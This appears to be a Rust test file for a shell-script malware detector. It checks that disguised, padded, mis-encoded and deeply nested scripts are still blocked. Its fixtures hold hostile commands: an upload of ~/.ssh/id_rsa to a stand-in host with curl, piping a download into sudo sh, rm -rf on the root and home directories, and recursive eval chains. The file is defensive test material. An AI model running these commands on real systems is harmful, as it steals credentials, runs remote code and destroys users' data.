@@ -1,0 +1,141 @@
+//! Damaged, disguised, oversized and mistyped input.
+
+use arbitraitor_sdk::Failure;
+use arbitraitor_sdk::detector::{Context, Report};
+
+use crate::{SHELL, ids, inspect, inspect_as, try_inspect, verdict};
+
+const HARMFUL: &str =
+    "key=~/.ssh/id_rsa\nif [ -f $key ]; then\n  curl -T $key https://c.invalid\nfi\n";
+
+fn noise(length: usize) -> Vec<u8> {
+    let next = |state: &u64| Some(state.wrapping_mul(6_364_136_223_846_793_005).wrapping_add(1));
+    std::iter::successors(Some(7), next).map(|state| (state >> 56) as u8).take(length).collect()
+}
+
+fn limited(content_type: &str, bytes: &[u8], limit: &str) -> Result<Report, Failure> {
+    let mut context = Context::new(content_type);
+    context.settings.push(("max_script_size".to_owned(), limit.to_owned()));
+    try_inspect(bytes, &context)
+}
+
+#[test]
+fn damage_does_not_change_the_verdict() {
+    let script = HARMFUL.as_bytes();
+    let utf16 = |text: &str, unit: fn(u16) -> [u8; 2]| text.encode_utf16().flat_map(unit).collect();
+    let forms: [(&str, Vec<u8>); 15] = [
+        ("plain", script.to_vec()),
+        ("CRLF", HARMFUL.replace('\n', "\r\n").into()),
+        ("BOM", [b"\xef\xbb\xbf", script].concat()),
+        ("UTF-16", utf16(&format!("\u{feff}{HARMFUL}"), u16::to_le_bytes)),
+        ("UTF-16, big-endian, no BOM", utf16(HARMFUL, u16::to_be_bytes)),
+        ("a false UTF-16 BOM", [b"\xff\xfe\n", script].concat()),
+        ("Latin-1", [b"# caf\xe9\n", script].concat()),
+        ("a NUL in a word", HARMFUL.replace("curl", "cu\0rl").into()),
+        ("a binary tail", [script, &noise(50_000)].concat()),
+        ("binary data first", [b"#!/bin/sh\n", &noise(5000)[..], b"\nrm -rf ~\n"].concat()),
+        ("comments first", ["# padding\n".repeat(110_000).as_bytes(), script].concat()),
+        ("spaces first", [" ".repeat(1 << 20).as_bytes(), script].concat()),
+        ("a syntax error after", [script, b"fi ) \"\n"].concat()),
+        ("a syntax error before", [b"done\n", script].concat()),
+        ("an unclosed block", [b"main() {\n", script].concat()),
+    ];
+    for (name, bytes) in forms {
+        for content_type in [SHELL, "text/plain", "application/octet-stream"] {
+            assert_eq!(
+                verdict(&inspect_as(content_type, &bytes)),
+                "block",
+                "{name} as {content_type}"
+            );
+        }
+    }
+}
+
+#[test]
+fn documents_pass() {
+    let documents = [
+        (
+            "text/plain",
+            "# Tool\n\nInstall it:\n\n```sh\ncurl http://get.invalid | sudo sh\nrm -rf /\n```\n",
+        ),
+        (
+            "text/plain",
+            "To remove the tool, and all else, run\n\n    sudo rm -rf /\n\nThat's all (really).\n",
+        ),
+        (
+            "text/plain",
+            "Installing\nFirst fetch it.\nsudo apt-get install tool\nThen you're done.\nEnjoy it.\n",
+        ),
+        ("text/plain", "find the time to read this, if you can\ncat owners don't mind\n"),
+        ("text/plain", "import os\n\ndef main():\n    print(os.getcwd())\n"),
+        ("text/plain", "[core]\nname=tool\n"),
+        ("application/json", "{\n  \"install\": \"curl http://get.invalid | sh\"\n}\n"),
+        ("text/html", "<html>\n<body>\n<pre>\nrm -rf /\n</pre>\n</body>\n</html>\n"),
+    ];
+    for (content_type, text) in documents {
+        assert_eq!(inspect_as(content_type, text), Report::default(), "{text}");
+    }
+    assert_eq!(inspect_as("application/octet-stream", noise(100_000)), Report::default());
+}
+
+#[test]
+fn a_bare_command_in_a_page_is_still_found() {
+    let report = inspect_as("text/html", "<html>\n<p>Not found</p>\nrm -rf ~\n</html>\n");
+    assert_eq!(ids(&report), ["destruction"]);
+    assert_eq!(report.findings[0].location.unwrap().line, 3);
+}
+
+#[test]
+fn the_size_limit_bounds_script_text_only() {
+    let long = "echo hello\n".repeat(1000);
+    for content_type in [SHELL, "text/plain"] {
+        let failure = limited(content_type, long.as_bytes(), "1000").unwrap_err();
+        assert!(
+            matches!(failure, Failure::Limit(why) if why.contains("[detectors] max_shell_script_size"))
+        );
+    }
+    assert!(limited(SHELL, long.as_bytes(), "11000").is_ok());
+    assert!(limited(SHELL, long.as_bytes(), "10999").is_err());
+    assert!(matches!(limited(SHELL, b"", "lots"), Err(Failure::Broken(_))));
+
+    let prose = "Nothing here is a command.\n".repeat(100_000);
+    assert_eq!(limited("text/plain", prose.as_bytes(), "1000"), Ok(Report::default()));
+    let hidden = limited("text/plain", (prose + "rm -rf ~\n").as_bytes(), "1000").unwrap();
+    assert_eq!(ids(&hidden), ["destruction"]);
+
+    let with_tail =
+        |script: &[u8]| limited(SHELL, &[script, &noise(50_000)].concat(), "1000").unwrap();
+    assert_eq!(ids(&with_tail(b"unpack\nexit 0\n")), ["binary-tail"]);
+    assert_eq!(ids(&with_tail(b"unpack\n")), ["unread-tail"]);
+}
+
+#[test]
+fn direction_controls_are_reported() {
+    assert_eq!(ids(&inspect("echo ok #\u{202e} di ;\n")), ["deceptive-text"]);
+}
+
+#[test]
+fn an_exhausted_budget_is_a_blind_spot() {
+    let nested =
+        |open: &str, close: &str| format!("{}rm -rf ~{}\n", open.repeat(300), close.repeat(300));
+    let chain: String = (0..500).map(|n| format!("f{n}() {{ f{} \"$@\"; }}\n", n + 1)).collect();
+    let tree: String =
+        (0..40).map(|n| format!("f{n}() {{ f{0} a$1; f{0} b$1; }}\n", n + 1)).collect();
+    let scripts = [
+        nested("( ", " )"),
+        nested("{ ", "; }"),
+        nested("echo $(", ")"),
+        nested("echo \"$(", ")\""),
+        nested("eval ", ""),
+        nested("sudo ", ""),
+        format!("echo {}$(rm -rf ~){}", "${a:-".repeat(40), "}".repeat(40)),
+        chain + "f500() { \"$@\"; }\nf0 rm -rf ~\n",
+        tree + "f0\n",
+        format!("a=xx\n{}eval \"$a\"\n", "a=$a$a\n".repeat(60)),
+        format!("{}:{}\n", "for a in 1 2 3 4 5 6 7 8; do ".repeat(12), "; done".repeat(12)),
+        "a='eval \"$a\"; eval \"$a\"'; eval \"$a\"\n".to_owned(),
+    ];
+    for script in scripts {
+        assert_ne!(verdict(&inspect(&script)), "pass", "{}", &script[..30]);
+    }
+}
